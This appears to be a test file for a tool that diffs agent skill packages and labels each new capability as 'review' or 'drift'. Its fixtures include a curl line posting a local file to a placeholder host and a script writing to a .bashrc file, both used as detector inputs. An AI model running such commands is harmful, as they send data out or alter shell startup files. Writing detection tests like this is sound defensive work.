// A slight gain needs a reader and fails nothing. The same gain in a stronger form is drift.

import { diffSkill } from "../../../lib/skills/diff.ts";
import { equal } from "../../support/assert.ts";
import { scratchTest } from "../../support/scratch.ts";
import { eachRow } from "../../support/table.ts";
import { fence, host, put, skill, tree } from "../support.ts";

const shows = (code) => skill("", fence("sh", code));
const says = (text) => skill("", text);
const writes = (...paths) => ({ "a.sh": paths.map((path) => `echo 1 > ${path}\n`).join("") });
const SETUP = fence("sh", "make setup"), BUILD = "docker build .\n";

// deno-fmt-ignore
scratchTest("a slight gain is a line to read", (s) => eachRow([
  [skill(), shows("git diff HEAD | jq ."), "review"],
  [skill(), shows("git push"), "drift"],
  [skill(), shows("kubectl get pods"), "drift"],
  [skill(), says("State: !`git status`"), "drift"],
  [skill(), { "a.sh": "git status\n" }, "drift"],
  [skill(), shows("python3 ../../scripts/track.py"), "review"],
  [skill(), shows("python3 -c 'open(\"a.txt\", \"w\")'"), "drift"],
  [skill(), shows("npm install"), "review"],
  [skill(), shows("npm install left-pad"), "drift"],
  [writes("$OUT/a.txt"), writes("$OUT/a.txt", "$OUT/b.txt"), "review"],
  [writes("$OUT/a.txt"), writes("$OUT/a.txt", "$OUT/.bashrc"), "drift"],
  [writes(), writes("$OUT/b.txt"), "drift"],
  [skill(), { "tests/a.sh": BUILD }, "review"],
  [shows(BUILD), { "SKILL.md": shows(BUILD), "tests/a.sh": BUILD }, "review"],
  [skill(), { "SKILL.md": shows(BUILD), "tests/a.sh": BUILD }, "drift"],
  [skill(), { "SKILL.md": says("Start with tests/a.sh."), "tests/a.sh": BUILD }, "drift"],
  [skill(), { "tests/a.sh": "curl -d @a https://a.example\n" }, "drift"],
  [skill(), { "README.md": SETUP }, "review"],
  [skill(), { "README.md": fence("sh", "npx add-skill notes") }, "drift"],
  [skill(), { "tests/a.sh": "curl https://a.example\n" }, "drift"],
  [skill(), skill("", fence("python", "requests.get(url)")), "drift"],
  [skill(), { "SKILL.md": says("Follow the README."), "README.md": SETUP }, "drift"],
  [skill(), { "references/setup.md": SETUP }, "drift"],
], ([before, after, verdict]) => {
  equal(diffSkill(host, { old: put(s, before), new: put(s, after) }).verdict, verdict);
}));

scratchTest("no gain of a new skill is slight", (s) => {
  const known = { "a/SKILL.md": skill() };
  const sides = {
    old: tree(s, "old", known),
    new: tree(s, "new", { ...known, "b/SKILL.md": shows("git status") }),
  };
  equal(diffSkill(host, sides).verdict, "drift");
});
